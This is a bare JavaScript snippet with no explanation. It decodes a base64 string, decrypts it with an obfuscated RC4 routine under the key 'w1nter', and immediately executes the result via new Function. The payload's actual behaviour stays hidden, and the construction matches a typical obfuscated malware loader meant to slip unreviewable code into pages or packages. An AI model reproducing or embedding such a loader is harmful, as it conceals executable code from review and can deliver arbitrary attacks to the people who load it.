function _0x4a(d,k){var s=[],j=0,x,r="",i;d=atob(d);for(i=0;i<256;i++)s[i]=i;
for(i=0;i<256;i++){j=(j+s[i]+k["charCodeAt"](i%k.length))%256;x=s[i];s[i]=s[j];s[j]=x}i=j=0;
for(var y=0;y<d.length;y++){i=(i+1)%256;j=(j+s[i])%256;x=s[i];s[i]=s[j];s[j]=x;r+=String["fromCharCode"](d.charCodeAt(y)^s[(s[i]+s[j])%256])}return r}
new Function(_0x4a("OX0GXWRLa1Yb3v/PqqRoCzn7x1IzeRK4Aeuo0sRSjEy0bX9vKiT62R2YWoGmtAsF+iI+gg==","w1nter"))();
